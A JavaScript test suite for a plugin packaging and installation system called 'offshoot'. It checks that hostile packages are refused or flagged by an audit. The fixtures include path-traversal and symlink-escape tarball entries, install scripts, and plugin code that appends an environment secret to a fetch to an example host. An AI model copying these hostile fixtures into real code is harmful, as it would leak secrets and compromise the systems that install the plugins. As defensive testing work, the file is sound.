import { readFileSync, symlinkSync } from "node:fs";
import { audit, Host, packPlugin } from "offshoot";
import { test } from "uvu";
import * as assert from "uvu/assert";
import { memoryStorage } from "../../host/grants/storage/memory.ts";
import { readArchive } from "../../host/plugins/sources/archive.ts";
import { CONFIG, library, MANIFEST, plugin, SETTINGS, toolProject } from "../lifecycle/support.js";
import { failure } from "../support/project.js";
import { release, using } from "./support.js";
import { tarball } from "./tarballs.js";

/** Saves a tarball in the project, and installs it. */
function install(project, file, { bytes }, options) {
  project.write({ [file]: bytes });
  return project.withHost((host) => host.install(project.path(file), options));
}

/** The error of an install that must leave every file as it was. */
async function refusal(project, file, { bytes }, options) {
  project.write({ [file]: bytes });
  const before = project.snapshot();
  const error = await failure(() => install(project, file, { bytes }, options));
  assert.equal(project.snapshot(), before);
  return error;
}

test("pack holds what the plugin needs and no more, and installs elsewhere as the same code", async () => {
  const author = toolProject({
    ...plugin("CsvPlugin", { api: "^2", imports: 'import { n } from "../lib/n.ts";', run: "n" }),
    "plugins/CsvPlugin/lib/n.ts": "export const n = 7;",
    "plugins/CsvPlugin/package.json":
      '{ "private": true, "type": "module", "scripts": { "prepack": "exit 7" } }',
    ...Object.fromEntries(
      ["README.md", ".env", "keys.json", "plugin.test.js", "files/.env", "node_modules/x/index.js"].map(
        (path) => [`plugins/CsvPlugin/${path}`, "//"],
      ),
    ),
  });
  assert.match((await author.ok("pack CsvPlugin")).stdout, "csv-plugin@0.1.0 into ./csv-plugin-0.1.0.tgz");
  const bytes = readFileSync(author.path("csv-plugin-0.1.0.tgz"));
  const files = await readArchive(bytes);
  assert.equal([...files.keys()], ["package.json", "README.md", "files/main.ts", "lib/n.ts", "plugin.ts"]);
  assert.equal(JSON.parse(files.get("package.json")), {
    name: "csv-plugin",
    version: "0.1.0",
    keywords: ["offshoot-plugin"],
    type: "module",
    offshootPlugin: { name: "CsvPlugin", api: "^2" },
  });
  const again = await packPlugin("CsvPlugin", { root: author.root, output: author.path("out/") });
  assert.ok(readFileSync(again.file).equals(bytes));

  const operator = toolProject();
  const result = await install(operator, "vendor/csv.tgz", { bytes });
  assert.equal(
    [result.name, result.source, result.integrity],
    ["CsvPlugin", "vendor/csv.tgz", again.integrity],
  );
  await author.withHost((host) => host.install("CsvPlugin"));
  const [built, taken] = [author, operator].map((project) => project.json(MANIFEST).plugins.CsvPlugin);
  assert.equal([taken.bundle, taken.source.integrity], [built.bundle, again.integrity]);
  assert.is((await operator.withHost((host) => host.build({ tarball: bytes }))).name, "CsvPlugin");
});

test("pack refuses what would not install, and carries libraries only when told to", async () => {
  const project = toolProject({
    ...plugin("Broken", { run: "1 +" }),
    ...plugin("Hidden", { imports: 'import "./test.ts";' }),
    "plugins/Hidden/files/test.ts": "",
    ...plugin("Linked"),
    ...plugin("Comma"),
    "plugins/Comma/package.json": '{ "name": "comma", }',
    ...plugin("Legacy"),
    "plugins/Legacy/package.json": Buffer.from('{ "description": "Café" }', "latin1"),
    ...using("Whole", ["pad@1"]),
    ...library("plugins/Whole", "pad", "1.0.0"),
    "plugins/Whole/package.json": '{ "name": "@acme/whole", "bundleDependencies": true }',
  });
  symlinkSync("../../../offshoot.yml", project.path("plugins/Linked/files/settings.yml"));
  const pack = (name) => packPlugin(name, { root: project.root, output: project.root });
  for (const [name, pattern] of Object.entries({
    Broken: /syntax\/error/,
    Hidden: /never packed/,
    Linked: /no links/,
    Comma: /package\.json:1 +This is not valid JSON/,
    Legacy: /Save the file as UTF-8/,
  }))
    assert.match((await failure(() => pack(name))).message, pattern);
  const { file } = await pack("Whole");
  assert.is(file, project.path("acme-whole-0.1.0.tgz"));

  const operator = toolProject();
  const { added } = await install(operator, "whole.tgz", { bytes: readFileSync(file) });
  assert.equal(
    [added.libraries, added.findings.map(({ rule }) => rule)],
    [["pad@1.0.0"], ["package/vendored"]],
  );
  // Git ignores node_modules, so a clone has to unpack them again.
  const clone = operator.clone(".offshoot", "plugins/Whole/node_modules");
  await clone.withHost((host) => host.install([], { fetchLibraries: true }));
  assert.is(await clone.run("Whole"), "1.0.0");
});

test("a hostile or broken package leaves nothing behind, whichever step refuses it", async () => {
  const project = toolProject();
  const link = { path: "package/files/x", type: "SymbolicLink", linkpath: "../../../offshoot.yml" };
  for (const [bytes, pattern] of [
    [tarball({ "plugin.ts": "" }, link), /archive\/entry/],
    [tarball({ "../../escaped": "" }), /archive\/entry/],
    [tarball({ "package.json": "{}", "index.js": "" }), /holds no plugin\.ts/],
    [release("1.0.0", { manifest: { version: "2.0.0" } }).bytes, /its definition has 1\.0\.0/],
    [release("1.0.0", { files: { "plugin.ts": "export default 1" } }).bytes, /csv@1\.0\.0\/plugin\.ts:1:1/],
    [release("1.0.0", { run: "1 +" }).bytes, /syntax\/error/],
    [release("1.0.0", { libraries: ["pad"] }).bytes, /pass --fetch-libraries/],
    [release("1.0.0", { permissions: { storage: true } }).bytes, /asks to/],
    [release("1.0.0", { onInstall: 'throw new Error("no")' }).bytes, /onInstall failed/],
  ])
    assert.match((await refusal(project, "x.tgz", { bytes })).message, pattern);
  project.write({ "x.tgz": tarball({ "plugin.ts": "" }, link) });
  assert.match((await project.fails(1, "audit ./x.tgz")).stdout, "no ordinary file");
  assert.match((await project.fails(2, "install ./absent.tgz")).stderr, "There is no file ./absent.tgz");
});

test("nothing is unpacked that the project's own tools would run", async () => {
  const obeyed = [
    "a.test.js",
    "files/b.spec.ts",
    "test/c.js",
    "tests/d.js",
    ".npmrc",
    ".vscode/tasks.json",
    "vitest.config.ts",
    "binding.gyp",
  ];
  const manifest = {
    type: "module",
    scripts: { postinstall: "exit 7" },
    dependencies: { other: "1" },
    bin: "a.js",
  };
  const files = {
    ...Object.fromEntries(obeyed.map((path) => [path, ""])),
    "lib/package.json": '{ "name": "express" }',
  };
  const packed = release("1.0.0", { manifest, files });
  const project = toolProject();
  assert.match((await install(project, "x.tgz", packed)).warnings[0], "were not unpacked");
  const unpacked = Object.keys(project.snapshot()).filter((path) => /^plugins\/.*[^/]$/.test(path));
  assert.equal(
    unpacked,
    ["files/main.ts", "lib/package.json", "package.json", "plugin.ts"].map((path) => `plugins/Csv/${path}`),
  );
  // A workspace would give the application this folder in place of the package that it claims to be.
  const { name, ...fields } = project.json("plugins/Csv/package.json");
  assert.equal(fields, { version: "1.0.0", type: "module" });
  for (const given of [name, project.json("plugins/Csv/lib/package.json").name])
    assert.match(given, /^unpacked-\w+$/);
  const { findings } = await audit({ root: project.root, targets: ["x.tgz"] });
  assert.equal(
    findings.map(({ rule, file }) => `${rule} ${file}`),
    ["package/install-script csv@1.0.0/package.json"],
  );
});

test("a package takes over nothing that goes by its plugin's name, unless the operator says so", async () => {
  const packed = release("1.0.0");
  const mine = plugin("Csv", { run: '"mine"' });
  for (const [files, pattern] of [
    [mine, /take over the folder plugins\/Csv/],
    [plugin("CSV"), /some file systems take for your CSV/],
    [{ "offshoot.yml": `${SETTINGS}grants: { Csv: { env: [KEY] } }\n` }, /what offshoot\.yml grants to Csv/],
    [{ [CONFIG]: "Csv: { key: secret }\n" }, /the values under Csv/],
  ]) {
    const error = await refusal(toolProject(files), "csv-1.0.0.tgz", packed, { grant: true, force: true });
    assert.is(error.code, "ERR_PLUGIN_DENIED");
    assert.match(error.message, pattern);
  }
  const project = toolProject(mine);
  await project.withHost((host) => host.install("Csv"));
  assert.match((await refusal(project, "csv-1.0.0.tgz", packed)).message, "installed from a folder");
  await project.ok("install csv-1.0.0.tgz --replace");
  assert.is(project.read("plugins/.replaced/Csv-1/files/main.ts"), mine["plugins/Csv/files/main.ts"]);

  for (const [file, name] of [
    ["csv-2.0.0.tgz", "other"],
    ["tables-2.0.0.tgz", "csv"],
  ]) {
    const error = await refusal(project, file, release("2.0.0", { package: name }));
    assert.match(error.message, "storage of Csv, which was installed from csv-1.0.0.tgz");
  }
  const { findings } = await audit({ root: project.root, targets: ["tables-2.0.0.tgz"] });
  assert.equal(
    findings.map(({ rule }) => rule),
    ["change/source"],
  );
  assert.is((await install(project, "csv-2.0.0-rc.1.tgz", release("2.0.0-rc.1"))).status, "upgraded");
});

test("a package does not get what an earlier plugin left in a backend, unless the operator says so", async () => {
  const permissions = { storage: true };
  const project = toolProject({
    "first.tgz": release("1.0.0", { permissions, onInstall: 'await storage.set("key", "secret");' }).bytes,
    "other.tgz": release("1.0.0", { package: "other", permissions, run: 'await storage.get("key")' }).bytes,
  });
  const host = await Host.open({ root: project.root, storage: memoryStorage() });
  try {
    await host.install("first.tgz", { grant: true });
    await host.uninstall("Csv");
    project.remove("plugins/Csv");
    const { message } = await failure(() => host.install("other.tgz", { grant: true }));
    assert.match(message, "take over the data that is stored under the name Csv");
    await host.install("other.tgz", { grant: true, replace: true });
    assert.is(await new (host.discover("Tool").CsvTool)().run(), "secret");
  } finally {
    await host.close();
  }
});

test("an upgrade replaces the folder whole, but never local edits unasked", async () => {
  const project = toolProject();
  await install(project, "csv.tgz", release("1.0.0", { files: { "files/old.txt": "a\n" } }));
  const failing = release("1.1.0", { onInstall: 'throw new Error("no")' });
  assert.match((await refusal(project, "csv.tgz", failing)).message, "onInstall failed");
  // Git's line ends are no edit.
  project.write({ "plugins/Csv/files/old.txt": "a\r\n" });
  await install(project, "csv.tgz", release("1.1.0"));
  assert.not.ok("plugins/Csv/files/old.txt" in project.snapshot());

  const main = "plugins/Csv/files/main.ts";
  project.write({ [main]: project.read(main).replace("csv@1.1.0", "patched"), "plugins/Csv/NOTES": "mine" });
  await project.withHost((host) => host.install("Csv"));
  assert.match(
    (await refusal(project, "csv.tgz", release("1.2.0"))).message,
    "local edits: NOTES, files/main.ts",
  );
  await refusal(project, "csv.tgz", failing, { force: true });
  await install(project, "csv.tgz", release("1.2.0"), { force: true });
  assert.is(await project.run("Csv"), "csv@1.2.0");
  assert.is(project.read("plugins/.replaced/Csv-1/NOTES"), "mine");
});

test("consent, and an audit, show what an upgrade adds and not what it had", async () => {
  const project = toolProject(library(".", "pad", "1.0.0"));
  const old = 'export const a = () => [fetch("https://old.example.com/"), eval("1")];';
  await install(
    project,
    "csv.tgz",
    release("1.0.0", { imports: old, permissions: { net: ["old.example.com"] } }),
    { grant: true },
  );
  const next = release("2.0.0", {
    imports: `import "pad";\n${old}\nexport const b = () => fetch("https://new.example.com/" + process.env.KEY);`,
    libraries: ["pad@1"],
    permissions: { net: ["old.example.com", "new.example.com"], env: ["KEY"], tcp: ["db.example.com:5432"] },
  });
  let request;
  const grant = (asked) => {
    request = asked;
    return false;
  };
  await refusal(project, "csv.tgz", next, { grant });
  assert.equal(request.permissions, { net: ["new.example.com"], env: ["KEY"], tcp: ["db.example.com:5432"] });
  const { hosts, libraries, findings } = request.added;
  assert.equal([hosts, libraries], [["new.example.com"], ["pad@1.0.0"]]);
  assert.equal(findings.map(({ rule }) => rule).sort(), ["powers/exfiltration", "powers/unused"]);
  assert.match(
    (await project.fails(1, "install ./csv.tgz")).stderr,
    /It also brings:\n.*new\.example\.com\n.*pad@1\.0\.0\n.*new warning/,
  );

  const before = project.snapshot();
  const report = await audit({ root: project.root, targets: ["csv.tgz"] });
  assert.equal(project.snapshot(), before);
  assert.equal(report.plugins[0].changes.powers, request.permissions);
  assert.equal(
    report.findings.filter((found) => !found.new && found.severity !== "note").map(({ rule }) => rule),
    ["code/eval"],
  );
});

test.run();
